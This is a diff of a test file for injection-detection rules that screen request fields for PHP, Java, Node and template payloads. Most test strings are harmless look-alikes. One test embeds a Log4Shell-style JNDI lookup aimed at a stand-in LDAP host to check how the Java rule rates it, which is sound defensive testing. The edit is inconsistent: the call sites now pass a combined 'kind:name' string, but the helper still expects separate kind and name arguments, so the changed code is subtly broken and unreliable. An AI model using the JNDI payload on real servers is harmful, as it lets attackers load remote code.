@@ -1,6 +1,6 @@
 import fc from 'fast-check';
 import { describe, expect, it } from 'vitest';
-import { samples, severityOf } from '../../../../../test/support/code-rules.ts';
+import { cases, severityBy } from '../../../../../test/support/rules.ts';
 import type { FieldKind } from '../../rule.ts';
 import { javaInjection } from './java-injection.ts';
 import { nodeInjection } from './node-injection.ts';
@@ -9,10 +9,10 @@ import { templateInjection } from './template-injection.ts';
 
 const RULES = [phpInjection, javaInjection, nodeInjection, templateInjection];
 const objectors = (text: string, kind: FieldKind, name: string) =>
-  RULES.filter((rule) => severityOf(rule, text, kind, name) !== 'none').map((rule) => rule.name);
+  RULES.filter((rule) => severityBy(rule)(text, `${kind}:${name}`) !== 'none').map((rule) => rule.name);
 
 describe('the code rules', () => {
-  it.each(samples`
+  it.each(cases`
     How do I replace eval($code) in an old plugin?
     We call system('ls') from the cron job and it hangs
     Use ´file_get_contents($url)´ here
@@ -56,11 +56,11 @@ describe('the code rules', () => {
     Invoice (final) copy(2).pdf
     Pa$$w0rd(2024)!
   `)('leave %s alone in any field', (text) => {
-    expect(objectors(text, 'query', 'id')).toEqual([]);
-    expect(objectors(text, 'body', 'post.text')).toEqual([]);
+    expect(objectors(text, 'query:id')).toEqual([]);
+    expect(objectors(text, 'body:post.text')).toEqual([]);
   });
 
-  it.each(samples`
+  it.each(cases`
     file_get_contents()
     php system("ls") output
     $_POST
@@ -70,9 +70,9 @@ describe('the code rules', () => {
     eval()
     console.log(a)
   `)('leave a search for %s alone, also where a link repeats it', (text) => {
-    expect(objectors(text, 'query', 'q')).toEqual([]);
-    expect(objectors(text, 'body', 'variables.query')).toEqual([]);
-    expect(objectors(`https://a.example/find?q=${encodeURIComponent(text)}`, 'header', 'referer')).toEqual([]);
+    expect(objectors(text, 'query:q')).toEqual([]);
+    expect(objectors(text, 'body:variables.query')).toEqual([]);
+    expect(objectors(`https://a.example/find?q=${encodeURIComponent(text)}`, 'header:referer')).toEqual([]);
   });
 
   it('leave generated passwords and tokens alone', () => {
@@ -83,7 +83,7 @@ describe('the code rules', () => {
         password.filter((text) => !text.includes('__')),
         token,
         (...secrets) => {
-          expect(secrets.flatMap((secret) => objectors(secret, 'body', 'password'))).toEqual([]);
+          expect(secrets.flatMap((secret) => objectors(secret, 'body:password'))).toEqual([]);
         },
       ),
       { numRuns: 500 },
@@ -100,7 +100,9 @@ describe('the code rules', () => {
     ['query', 'snippet', '@', 'soft'],
     ['query', 'id', 'explain @', 'soft'],
   ])('judge an exploit in the %s %s as %s to be %s', (kind, name, text, severity) => {
-    expect(severityOf(javaInjection, text.replace('@', '$%7Bjndi:ldap://a.example/x}'), kind, name)).toBe(severity);
+    expect(severityBy(javaInjection)(text.replace('@', '$%7Bjndi:ldap://a.example/x}'), `${kind}:${name}`)).toBe(
+      severity,
+    );
   });
 
   it('show the payload and not what surrounds it', () => {
